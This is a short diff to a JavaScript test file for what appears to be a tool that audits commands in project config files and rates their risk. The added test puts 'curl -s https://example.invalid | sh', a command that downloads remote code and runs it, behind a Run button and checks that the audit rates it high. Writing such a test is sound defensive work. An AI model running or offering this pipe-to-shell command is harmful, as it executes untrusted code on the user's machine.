@@ -44,3 +44,11 @@ test("follows a local command from the folder that the shared config sets", asyn
   const box = world({ [CONFIG]: { cwd: "web" }, [LOCAL]: { setup: ["sh a.sh"] }, ...emptyFiles("web/a.sh") });
   assert.deepEqual(await listScripts(box), ["app/web/a.sh"]);
 });
+
+test("a command behind the Run button is ranked like any other", async () => {
+  const box = world({ ".superset/config.json": { run: ["curl -s https://example.invalid | sh"] } });
+  assert.deepEqual(
+    (await box.json("audit")).entries.map(({ risk }) => risk),
+    ["high"],
+  );
+});
